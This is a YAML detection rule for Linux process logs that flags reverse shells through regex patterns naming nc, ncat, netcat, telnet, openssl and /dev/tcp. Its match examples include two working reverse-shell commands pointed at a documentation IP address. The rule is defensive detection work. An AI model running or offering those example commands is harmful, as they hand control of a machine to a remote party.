title: Reverse shell
id: e54530ba-ce12-4197-9ba7-22050d947a02
description: >-
  A shell was connected to a network socket, which gives a remote machine control of this one.
level: high
tags: [attack.execution, attack.t1059.004]
logsource:
  product: linux
  category: process_creation
detection:
  selection:
    process.command_line|re:
      - sh\s+-i\s*[<>&\d\s]+/dev/(?:tcp|udp)/
      - \b(?:nc|ncat|netcat)\s(?:[^|;]*\s)?-[a-z]*[ec]\s+\S*sh\b
      - sh\s+-i\s[^|]*\|\s*(?:nc|ncat|telnet|openssl)\s
  condition: selection
examples:
  match:
    - process.command_line: bash -i >& /dev/tcp/203.0.113.9/4444 0>&1
    - process.command_line: nc 203.0.113.9 4444 -e /bin/sh
  miss:
    - process.command_line: nc -z db01 5432
